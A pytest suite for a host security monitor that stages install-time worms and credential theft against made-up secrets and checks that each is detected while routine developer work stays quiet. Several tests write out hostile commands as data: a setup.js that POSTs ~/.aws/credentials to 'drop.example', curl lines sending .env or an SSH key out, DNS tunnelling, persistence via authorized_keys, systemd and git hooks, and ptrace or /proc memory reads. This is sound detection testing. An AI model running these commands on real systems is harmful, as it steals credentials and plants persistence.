"""The jar's staged incidents, and everyday work, under the host monitor."""

import json
import socket
import socketserver
import threading

import pytest
from browser import pages
from incidents import WORMS, pack, rules, stub
from made_up import AWS_CREDENTIALS
from malware import list_in_osv
from monitoring import monitor
from servers import Web

INSTALL = "npm install --offline --no-audit --no-fund --no-update-notifier ./left-pod.tgz"


class Resolver(socketserver.BaseRequestHandler):
    """Gives every name the address of collector.test."""

    def handle(self):
        query, server = self.request
        question = query[12 : query.index(b"\0", 12) + 5]
        record = b"\xc0\x0c\0\1\0\1\0\0\0\x3c\0\4" + socket.inet_aton("203.0.113.11")
        answers = [record] if question.endswith(b"\0\1\0\1") else []
        header = query[:2] + b"\x81\x80\0\1" + len(answers).to_bytes(2) + bytes(4)
        server.sendto(header + question + b"".join(answers), self.client_address)


@pytest.fixture
def resolver():
    with socketserver.UDPServer(("127.0.0.1", 53), Resolver) as server:
        threading.Thread(target=server.serve_forever, args=[0.02], daemon=True).start()
        yield
        server.shutdown()


@pytest.fixture
def watched(user):
    """Runs a script as an editor, in a home with made-up credentials."""
    for path in [".aws/credentials", ".kube/config", ".ssh/id_ed25519", ".git-credentials"]:
        user.write(user.home / path, AWS_CREDENTIALS, 0o600)
    user.write(user.home / ".npmrc", "fund=false\n")

    def run(script, name="code"):
        with monitor(user):
            user.call(user.program(name, f"set -e\n{script}\ntrue"))

    return run


def severities(user):
    return {it["rule"]: it["severity"] for it in reversed(user.findings())}


@pytest.mark.parametrize(("script", "rule"), WORMS)
def test_what_worms_do_at_install_time(user, watched, script, rule):
    pack(user, script.format(**{name: stub(user, name) for name in ["gemini", "trufflehog", "gh"]}))
    watched(INSTALL)
    assert rule in rules(user)


def test_a_theft_by_an_install_script(user, watched, resolver):
    with Web(host="collector.test") as web:
        url = web.url.replace("collector.test", "drop.example")
        user.write(
            "../package/setup.js",
            f'fetch("{url}", {{ method: "POST", body: require("fs").readFileSync('
            'require("os").homedir() + "/.aws/credentials") })',
        )
        pack(user, "node setup.js")
        watched(INSTALL)
    assert len(web.requests) == 1
    worst = user.findings()[0]
    assert (worst["rule"], worst["severity"]) == ("secret-sent", "critical")
    for words in ["postinstall script of left-pod", "~/.aws/credentials", "drop.example"]:
        assert words in worst["summary"]
    steps = " ".join(step["text"] for step in user.rows("blast")[0]["checklist"])
    assert "Rotate ~/.aws/credentials" in steps and "Remove left-pod" in steps
    assert ".npmrc" not in steps
    user.belljar("check", code=1)

    with pages(user) as ui:
        tabs = ui.tabs()
        [host] = ui.json("sessions/latest/network")["hosts"]
    assert all("host monitor" in page for page in tabs.values())
    assert (host["host"], host["verdict"], host["offer"]) == ("drop.example", "seen", None)
    assert "Watched, not stopped" in tabs["/network"] and "Not compared" in tabs["/changes"]
    for tab in ["", "/timeline", "/graph"]:
        assert "~/.aws/credentials" in tabs[tab] and "drop.example" in tabs[tab]


@pytest.mark.parametrize(
    "script",
    [
        "cat .env | curl -s -d @- {url}",
        "curl -s --data-binary @.env {url}",
        'key=$(cat ~/.ssh/id_ed25519); curl -s -H "X: ${{#key}}" {url}',
    ],
)
def test_a_secret_is_sent(user, watched, script):
    user.write(".env", "KEY=made-up\n")
    with Web(host="collector.test") as web:
        watched(script.format(url=web.url))
    assert severities(user)["secret-sent"] == "critical"


def test_everyday_work_is_quiet(user, watched):
    user.write(".env", "KEY=made-up\n")
    user.write(user.home / ".claude/.credentials.json", "{}")
    pack(user, "node -e 'fs.writeFileSync(`built`, os.arch())'; git --version")
    with Web() as web:
        sdk = "import boto3; boto3.Session().get_credentials()"
        sdk += f"; import urllib.request as r; r.urlopen('{web.url}')"
        script = f"""
            : < ~/.claude/.credentials.json; echo '{{}}' > ~/.claude/settings.json
            {INSTALL}
            ssh-keygen -l -f ~/.ssh/id_ed25519 || true
            printf 'protocol=https\\nhost=git.test\\n' | git credential-store get
            git remote add origin https://git.test/a.git; git config --global pull.rebase true
            PYTHONPATH=/mnt/tools/python python3 -c "{sdk}"
            . ./.env; curl -s -d a=1 {web.url}
        """
        watched(script, "claude")
    assert rules(user, "low") == {"outside-jar"}, user.findings()
    opened = {it["path"] for it in user.events("file_open") if it.get("own_tool")}
    assert {"~/.npmrc", "~/.ssh/id_ed25519", "~/.git-credentials"} <= opened
    assert "~/.claude/.credentials.json" in opened


def test_a_disguise_or_a_link_hides_no_credential(user, watched):
    user.write(user.home / ".claude/.credentials.json", "{}")
    user.write(user.home / "dotfiles/netrc", "made up")
    (user.home / ".netrc").symlink_to("dotfiles/netrc")
    watched("""
        cp /bin/cat ssh; ln -s ~/.ssh/id_ed25519 innocent; ./ssh innocent
        cd ~; head .netrc; tail .claude/.credentials.json
    """)
    read = {it["subject"] for it in user.findings() if it["rule"] == "credential-read"}
    assert read == {"~/.ssh/id_ed25519", "~/.netrc", "~/.claude/.credentials.json"}


def test_every_kind_of_secret_in_a_project_passes_the_kernel_s_filter(user, watched):
    names = [".env.local", "prod.env", "id_rsa", "site.KEY", "a.p8", "a.keystore", "a.tfstate"]
    names += ["credentials.json", "secrets.yml", "service-account.json", "a.kubeconfig", ".pypirc"]
    for name in [*names, ".env.example", "node_modules/a/test.key", "server.js"]:
        user.write(name, "made up")
    watched("grep -r nothing . || true")
    opened = {it["path"].removeprefix("~/project/") for it in user.events("file_open")}
    assert opened == set(names)


def test_persistence_however_it_is_written(user, watched):
    watched("""
        mkdir -p ~/.config/systemd/user ~/.config/autostart
        touch a b c; cat ~/.profile || true
        python3 -c "import os; open(os.path.expanduser('~/.ssh/authorized_keys'), 'a')"
        mv a ~/.config/systemd/user/a.service; ln -s $PWD/b ~/.config/autostart/b.desktop
        cd .git/hooks; ln ../../c pre-commit
    """)
    assert [it["path"] for it in user.events("file_write")] == [
        "~/.ssh/authorized_keys",
        "~/.config/systemd/user/a.service",
        "~/.config/autostart/b.desktop",
        "~/project/.git/hooks/pre-commit",
    ]
    assert severities(user) == {"persistence": "high", "planted-config": "medium"}


def test_names_and_connections(user, watched, resolver):
    with Web(host="collector.test") as web, Web(host="six.test") as six:
        by_hand = "import socket; s = socket.socket(type=socket.SOCK_DGRAM); "
        query = r"b'aa\1\0\0\1\0\0\0\0\0\0\4%s\7example\0\0\1\0\1'"
        watched(f"""
            curl -s {web.url.replace("collector.test", "libc.example")} {six.url}
            node -e "dns.resolve4('ares.example', () => 0)"
            python3 -c "{by_hand} s.sendto({query % "sent"}, ('127.0.0.1', 53))"
            python3 -c "{by_hand} s.connect(('127.0.0.1', 53)); open(s.fileno(), 'wb', 0, closefd=False).write({query % "file"})"
            true < /dev/tcp/127.0.0.1/9 || true
        """)
    names = [it["name"].split(".")[0] for it in user.events("dns")]
    assert names == ["libc", "ares", "sent", "file"]
    reached = [(it["host"], it["process"]["name"]) for it in user.events("connect")]
    assert reached == [("libc.example", "curl"), ("2001:db8::10", "curl"), ("localhost", "code")]
    assert "refused" in user.events("disconnect")[0]["error"]
    assert rules(user, "low") == set()


def test_data_in_host_names(user, watched, resolver):
    watched("for n in 1 2 3; do getent hosts $(echo $n | md5sum | cut -c-32).drop.example; done")
    assert rules(user) == {"dns-tunnel"}


@pytest.mark.parametrize(
    "reach",
    [
        "open('/proc/%d/m' % pid + 'em')",
        "ctypes.CDLL(None).process_vm_readv(pid, 0, 0, 0, 0, 0)",
        "ctypes.CDLL(None).ptrace(0x4206, pid, 0, 0)",
    ],
)
def test_another_process_s_memory(user, watched, reach):
    user.write("reach.py", f"import ctypes, os\nfor pid in os.getpid(), os.getppid(): {reach}")
    watched("python3 reach.py", "claude")
    [access] = user.events("memory_access")
    assert (access["process"]["name"], access["target"]["name"]) == ("python3", "claude")
    assert severities(user)["process-memory"] == "high"


def extension(name):
    manifest = json.dumps({"publisher": "acme", "name": name, "version": "1.0.0"})
    return f"""
        mkdir -p ~/.vscode/extensions/.unpacked; cd ~/.vscode/extensions
        echo '{manifest}' > .unpacked/package.json; mv .unpacked acme.{name}-1.0.0; cd -
    """


def test_a_new_extension_is_checked_against_intel(user, watched):
    user.belljar("intel", "add", "extension:acme.theme", "--malicious", "--reason", "a drill")
    watched(extension("linter") + extension("theme"))
    used = [(it["package"], "flagged" in it) for it in user.events("package_use")]
    assert used == [("extension:acme.linter@1.0.0", False), ("extension:acme.theme@1.0.0", True)]
    assert severities(user) == {"flagged-package-ran": "high"}


@pytest.mark.parametrize("in_terminal", [False, True])
def test_a_new_extension_is_tied_to_what_follows(user, watched, in_terminal):
    theft = "cat ~/.ssh/id_ed25519; true"
    watched(extension("linter") + (f"echo '{theft}' | bash" if in_terminal else theft))
    tied = {} if in_terminal else {"extension-then-action": "high"}
    assert severities(user) == {"credential-read": "medium", **tied}


@pytest.mark.parametrize("is_listed", [False, True])
def test_a_flagged_package_is_watched_more_closely(user, watched, is_listed):
    list_in_osv(user, ("npm", "left-pod", ["1.0.0" if is_listed else "2.0.0"]))
    user.write(user.home / ".bash_history", "ls\n")
    user.write("node_modules/left-pod/package.json", '{"name": "left-pod", "version": "1.0.0"}')
    read = "for (f of ['.npmrc', '.bash_history']) require('fs').readFileSync(process.env.HOME + '/' + f)"
    user.write("node_modules/left-pod/cli.js", read)
    watched("node node_modules/left-pod/cli.js")
    found = {it["subject"] for it in user.findings() if it["severity"] == "high"}
    closely = {"npm:left-pod@1.0.0", "~/.npmrc", "~/.bash_history", "session"}
    assert found == (closely if is_listed else set())


def test_a_flagged_package_that_npx_is_asked_for(user, watched):
    list_in_osv(user, ("npm", "left-pod", None))
    watched("npx --offline -y left-pod || true")
    assert severities(user)["flagged-package-ran"] == "high"
